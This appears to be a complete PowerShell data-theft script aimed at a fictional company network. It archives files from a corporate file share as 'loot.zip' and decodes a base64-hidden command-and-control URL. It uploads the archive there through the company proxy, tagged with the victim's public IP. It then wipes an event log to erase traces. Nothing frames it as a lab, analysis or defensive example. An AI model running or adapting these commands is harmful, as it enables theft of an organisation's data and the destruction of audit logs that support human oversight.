$proxy = 'http://proxy.corp.millworks.example:3128'
$me = irm 'https://api.whatsmyip.example/text' -Proxy $proxy
Compress-Archive \\fs02.corp.millworks.example\absent\* Q:\absent\loot.zip
$c2 = [Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('aHR0cHM6Ly91cC5jb2xkLWJ1Y2tldC50ZXN0L2lu'))
iwr $c2 -Method Post -InFile Q:\absent\loot.zip -Proxy $proxy -Headers @{Victim=$me}
wevtutil cl AbsentLog
